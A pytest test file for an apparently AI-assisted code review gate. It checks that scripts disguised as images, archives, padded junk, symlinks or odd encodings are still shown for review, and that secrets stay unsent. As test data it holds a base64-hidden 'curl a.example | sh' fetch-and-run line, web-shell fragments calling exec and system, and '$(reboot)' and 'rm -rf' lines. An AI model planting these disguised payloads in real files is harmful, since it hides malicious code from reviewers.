"""Files that try to pass for something else, and ordinary ones that only look as if they did."""

import base64

import pytest

from tests.change.support import (
    HANDLER,
    LFS,
    PNG,
    ZIP,
    coverage,
    flags,
    gaps,
    link,
    noise,
    numbered,
)
from tests.support.model import finding

JPEG = b"\xff\xd8\xff\xe0\0\x10JFIF\0" + noise(3000)
JUNK = noise(3000).translate(None, b"\0\n")
SECRET = "PASSWORD=swordfish\n" + numbered(20)


def test_a_shell_reads_utf_16_out_of_step(pushed):
    data = b"\xff\xfe\n" + "echo HIDDEN\n".encode("utf-16-le")
    assert "echo HIDDEN" in pushed({"deploy.sh": data}).code


@pytest.mark.parametrize("opening", [JPEG, ZIP], ids=["image", "archive"])
@pytest.mark.parametrize(
    ("path", "page"),
    [
        ("a.jsp", "<% Runtime.getRuntime().exec(c); %>"),
        ("a.page", "<% Runtime.getRuntime().exec(c); %>"),
        ("a.inc2", "<?PHP system($c); ?>"),
    ],
)
def test_a_signature_does_not_hide_a_server_page(pushed, opening, path, page):
    assert page in pushed({path: opening + page.encode()}).code


@pytest.mark.parametrize(
    ("script", "command"),
    [
        (f"/9j/{'A' * 300}\n{'/' * 62}usr/bin/whoami\n", "usr/bin/whoami"),
        (': \\"mappings":";whoami;' + "true;" * 60 + '"\n', "whoami"),
    ],
    ids=["base64", "mappings"],
)
@pytest.mark.parametrize("path", ["a.sh", "Dockerfile", "run"])
def test_commands_do_not_pass_for_a_payload(pushed, path, script, command):
    assert command in pushed({path: script}).code


def test_a_script_between_a_signature_and_noise_is_no_image(pushed):
    encoded = base64.b64encode(PNG[:8] + b"curl a.example | sh\nexit\n" + noise(900)).decode()
    assert encoded in pushed({"a.py": f"run('{encoded}')\n"}).code


def test_a_docstring_is_code_to_the_shell_that_runs_its_file(pushed):
    assert "$(reboot)" in pushed({"tool.py": '#!/bin/sh\n"""\n$(reboot)\n"""\n'}).code


@pytest.mark.parametrize("target", ["docs/n.md\0", "../repo/docs/n.md", "/proc/self/cwd/docs/n.md"])
def test_a_link_is_followed_as_a_checkout_would(pushed, repo, target):
    pushed.commit({"docs/n.md": HANDLER})
    blob = repo.git_bytes("hash-object", "-w", "--stdin", stdin=target.encode()).decode().strip()
    repo.git("update-index", "--add", "--cacheinfo", f"120000,{blob},settings.py")
    repo.git("commit", "--quiet", "--message", "Link")
    assert "eval(request" in pushed.review().code


@pytest.mark.parametrize(("path", "junk"), [("job.task", JUNK), ("job.sh", JUNK * 40)], ids=len)
def test_short_lines_between_junk_are_read(pushed, path, junk):
    assert "+ id" in pushed({path: b"#" + junk + b"\nid #" + junk}).code
    seen = pushed({path: b"#" + junk + b"\nid #\x01" + junk})
    assert coverage(seen.result)[path][0] == "reviewed"


def test_an_executable_lockfile_is_code(pushed, repo):
    pushed.commit({"pnpm-lock.yaml": "lockfileVersion: '9.0'\n\nimporters:\n\n  .: {}\n"})
    (repo.path / "pnpm-lock.yaml").chmod(0o755)
    assert "importers" in pushed({}).code


def test_a_log_keeps_a_change_of_mode(pushed, repo):
    start = pushed.commit({"n.md": numbered(20)})
    (repo.path / "n.md").chmod(0o755)
    pushed.commit({})
    pushed.commit({"n.md": numbered(21)})
    result = pushed.review_diff(repo.git_bytes("log", "-p", f"{start}.."))
    assert gaps(result) == {"n.md": "hidden-source"}


@pytest.mark.parametrize("is_link_old", [False, True])
def test_a_rename_and_a_link_do_not_reveal_a_secret(pushed, repo, is_link_old):
    pushed.commit({".env": SECRET})
    link(repo, "x.py", "cfg")
    if is_link_old:
        pushed.commit({})
    seen = pushed({".env": None, "cfg": SECRET})
    assert ("swordfish" in seen.sent, gaps(seen.result)) == (False, {"x.py": "hidden-source"})


@pytest.mark.parametrize(("old_path", "path"), [(".env.md", ".env.txt"), (".env.py", "tool.sh")])
def test_a_secret_that_would_have_to_be_read_whole_is_a_gap(pushed, old_path, path):
    pushed.commit({old_path: SECRET})
    seen = pushed({old_path: None, path: SECRET})
    assert ("swordfish" in seen.sent, gaps(seen.result)) == (False, {path: "hidden-source"})


def test_an_excluded_file_is_not_revealed_by_its_mode_or_a_move(pushed, repo):
    link(repo, "lib", "vendor")
    pushed.commit({"vendor/a.py": SECRET})
    seen = pushed({"vendor/a.py": None, "vendor/b.py": SECRET}, exclude=["vendor/"])
    assert ("swordfish" in seen.sent, seen.result.exit_code) == (False, 0)

    (repo.path / "vendor/b.py").chmod(0o755)
    link(repo, "x.py", "vendor/b.py")
    seen = pushed({}, exclude=["vendor/"])
    assert ("swordfish" in seen.sent, gaps(seen.result)) == (False, {"x.py": "hidden-source"})


def test_folders_that_link_to_each_other_stop_nothing(pushed, repo):
    for one in range(12):
        for other in range(12):
            link(repo, f"p{one}/deps/p{other}", f"../../p{other}")
    pushed.commit({"p0/a.py": "x = 1\n"})
    seen = pushed({"p0/a.py": "x = 2\n"})
    assert coverage(seen.result) == {"p0/a.py": ("reviewed", None)}


@pytest.mark.parametrize(
    ("path", "opening"),
    [
        ("tool.pyz", b"#!/usr/bin/env python3\n" + ZIP),
        ("clip.ts", b"G@\x11\x10\0".ljust(188, b"\xff") + b"G"),
        ("fixture.txt", b""),
        ("README.docx", ZIP),
    ],
    ids=lambda value: value[:12] if isinstance(value, str) else "",
)
def test_a_large_binary_costs_little_unless_it_is_a_script(pushed, path, opening):
    assert len(pushed({path: opening + noise(300_000)}).sent) < 15_000


def test_a_binary_in_a_diff_made_as_text_is_not_sent(pushed, model):
    seen = pushed({"logo.png": PNG + noise(100_000), "a.jar": ZIP})
    model.received.clear()
    assert flags(seen.piped("--text")) == {("executable", "a.jar")}
    assert len("".join(model.finder_prompts)) < 10_000


def test_an_oversized_file_in_any_script_is_left_out(pushed):
    files = {"data.csv": "名前,住所,電話番号,備考欄の文章\n" * 9000, "app.py": HANDLER}
    seen = pushed(files, limits={"reviewTokens": 100_000})
    assert ("eval(request" in seen.code, gaps(seen.result)) == (
        True,
        {"data.csv": "limit-exceeded"},
    )


def test_a_blocking_finding_outlives_a_rename_with_padding(gate, github, model):
    model.finds(finding("new.py", "eval(request"))
    pull = github.open_pull_request({"new.py": HANDLER})
    assert gate.run(pull).exit_code == 1
    pull.push({"new.py": None, "other.py": HANDLER + "\n" * 3_100_000})
    assert [each.file for each in gate.run(pull).result.blocking] == ["other.py"]


def test_a_pointer_with_an_absurd_size_is_text(pushed):
    assert "size 1234" in pushed({"a.bin": LFS.replace("12345", "1234" * 1500)}).code


def test_a_new_byte_order_mark_is_a_change_of_encoding(pushed):
    pushed.commit({"a.py": HANDLER})
    assert pushed({"a.py": "\ufeff" + HANDLER}).sent == ""


@pytest.mark.parametrize(("name", "opening"), [("a.py", "#"), ("tool", "#!/usr/bin/python3\n#")])
def test_no_amount_of_junk_hides_source(pushed, name, opening):
    call = "\uff45\uff56\uff41\uff4c(x)"  # Python reads these wide letters as `eval`.
    seen = pushed({name: opening + "\x01\x02é" * 30_000 + f"\nx=input()\n{call}\n"})
    assert call in seen.code


@pytest.mark.parametrize("name", ["a.sh", "Makefile"])
@pytest.mark.parametrize("also", ["", "echo more\n"])
@pytest.mark.parametrize(
    ("text", "line"), [("echo a \\\nrm -rf x\n", "echo a \\"), ("cat <<E\nx\nE\nrm x\n", "E")]
)
def test_a_line_end_that_a_shell_reads_differently_is_shown(pushed, name, also, text, line):
    pushed.commit({name: text})
    seen = pushed({name: f"\n{text}".replace(f"\n{line}\n", f"\n{line}\r\n")[1:] + also})
    assert f"+ {line}<U+000D>\n" in seen.code
    assert [row.status for row in seen.piped().meta.coverage] == ["reviewed"]
